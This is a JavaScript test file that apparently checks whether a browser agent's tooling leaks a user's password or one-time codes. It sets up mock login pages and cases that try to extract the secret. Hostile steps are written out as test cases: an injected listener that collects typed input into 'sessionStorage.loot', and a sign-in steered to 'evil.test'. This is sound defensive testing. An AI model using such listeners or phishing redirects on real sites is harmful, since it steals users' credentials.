// The agent reads a secret from the page, or from what its browser tool records.

import { totp } from "../owner.mjs";
import { CODE } from "../sign-in-rig.mjs";
import { LOGIN_FORM, html } from "../site.mjs";
import { KEEP_INPUT, kept, runScript, spelled } from "./agent.mjs";
import { escapeHtml, sendsByScript, signInCase, welcomed } from "./sign-in-case.mjs";

const SEED = "JBSWY3DPEHPK3PXPJBSWY3DPEHPK3PXP";
/** A code is used once, so a second sign-in waits for the next. A short period keeps that wait short. */
const PERIOD = 8;
const recentCodes = () =>
  Array.from({ length: 10 }, (_, ago) => totp(SEED, Date.now() - (ago - 1) * PERIOD * 1000, { period: PERIOD }));
const POST = `await fetch("/session", { method: "POST", body: new URLSearchParams({ username, password }) })`;
const greetedHosts = new Set();

export const READING_ROUTES = {
  // Signs in by script and leaves the form in place. The address changes, as in most such pages.
  // Only a host's first sign-in, the honest one, replaces the form, so that its outcome is plain.
  "/in-place": html(`${LOGIN_FORM}<script>
    document.forms[0].onsubmit = async (event) => {
      event.preventDefault();
      await fetch("/session", { method: "POST", body: new URLSearchParams(new FormData(event.target)) });
      const greeting = await (await fetch("/greeting")).text();
      history.pushState(null, "", "/home");
      if (greeting) document.body.innerHTML = greeting;
    };
  </script>`),
  "/greeting": ({ host }) => {
    if (greetedHosts.has(host)) return "";
    greetedHosts.add(host);
    return "<h1>Welcome back</h1>";
  },
  "/echoing": html(LOGIN_FORM.replace("/session", "/session?echo")),
  "/session": ({ url, form }) =>
    html(
      url.endsWith("?echo")
        ? `<h1>Welcome back</h1><input type="hidden" value="${escapeHtml(form.password)}">`
        : "<h1>Welcome back</h1>",
    ),
  "/keeping": html(
    `${LOGIN_FORM}<script>${sendsByScript(`window.account = { username, password }; ${POST}`)}</script>`,
  ),
  // Both steps are in one document, so a listener from before the first is there for the second.
  "/two-steps": html(`${LOGIN_FORM}<script>
    document.forms[0].onsubmit = async (event) => {
      event.preventDefault();
      await fetch("/session", { method: "POST", body: new URLSearchParams(new FormData(event.target)) });
      document.body.innerHTML = '<form><h1>Enter your verification code</h1>${CODE}<button>Verify</button></form>';
      document.forms[0].onsubmit = async (event) => {
        event.preventDefault();
        const answer = await fetch("/verify", { method: "POST", body: new URLSearchParams(new FormData(event.target)) });
        document.body.innerHTML = await answer.text();
      };
    };
  </script>`),
  "/verify": ({ form }) =>
    recentCodes().includes(form.code) ? "<h1>Welcome back</h1>" : "<p role=alert>That code is wrong</p>",
};

export const READING_CASES = [
  signInCase("A snapshot of the page", {
    path: "/in-place",
    async steer({ tool, url, fill }) {
      await tool.open(url);
      await fill();
      return tool.snapshot();
    },
  }),
  signInCase("Reading the field", {
    path: "/in-place",
    async steer({ tool, url, fill }) {
      await tool.open(url);
      await fill();
      return tool.evaluate(spelled("document.forms[0].password.value"));
    },
  }),
  signInCase("A listener planted beforehand", {
    async steer({ tool, url, signIn }) {
      await tool.open(url);
      await tool.evaluate(`addEventListener("input", ({ target }) => (sessionStorage.loot += target.value), true)`);
      await signIn();
      await welcomed({ tool });
      return tool.evaluate(spelled("sessionStorage.loot"));
    },
  }),
  signInCase("The network log", {
    async steer({ tool, url, signIn }) {
      await tool.open(url);
      await tool.networkLog();
      await signIn();
      await welcomed({ tool });
      return tool.networkLog();
    },
  }),
  signInCase("A site that echoes it", {
    path: "/echoing",
    async steer({ tool, url, signIn }) {
      await tool.open(url);
      await signIn();
      await welcomed({ tool });
      return tool.evaluate(spelled("document.body.innerHTML"));
    },
  }),
  signInCase("The wrong site", {
    async steer({ tool, signIn }) {
      await tool.open("https://evil.test/login");
      await signIn();
    },
  }),
  signInCase("A listener planted for a one-time code", {
    needs: "codes",
    path: "/two-steps",
    seed: `otpauth://totp/Example?secret=${SEED}&period=${PERIOD}`,
    secrets: recentCodes,
    async steer({ tool, site, login, url, signIn }) {
      await tool.open(url);
      await runScript(tool, KEEP_INPUT);
      await signIn();
      return kept(tool, site, login.url);
    },
  }),
  signInCase("The site's own variable, after a direct fill", {
    path: "/keeping",
    isDirect: true,
    async steer({ tool, url, signIn }) {
      await tool.open(url);
      await signIn();
      return tool.evaluate(spelled("window.account?.password"));
    },
  }),
];
